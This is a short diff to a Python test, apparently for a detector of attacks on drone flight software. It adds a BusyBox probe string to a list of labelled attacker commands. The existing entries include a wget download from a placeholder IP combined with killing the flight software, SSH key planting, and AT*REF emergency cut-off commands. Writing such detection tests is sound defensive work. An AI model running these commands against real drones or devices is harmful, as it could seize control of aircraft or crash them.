@@ -188,6 +188,7 @@ def test_a_shield_is_told_only_of_unmuted_flight_steps_of_medium_or_above():
         (FAMILIES["key implant"][0], "Plant an SSH key"),
         (FAMILIES["survey"][0], "Survey the system"),
         ("ls; wget 192.0.2.1/a; killall program.elf", "Download by wget, kill the flight software"),
+        ("/bin/busybox ECCHI", "Probe for BusyBox"),  # the last deed: a group in any pattern would shift it
         (KILL, "Forced disarm"),
         ("AT*REF takeoff; AT*REF emergency", "Emergency cut-off"),
         ("ls -la; pwd; id", "ls -la, pwd"),
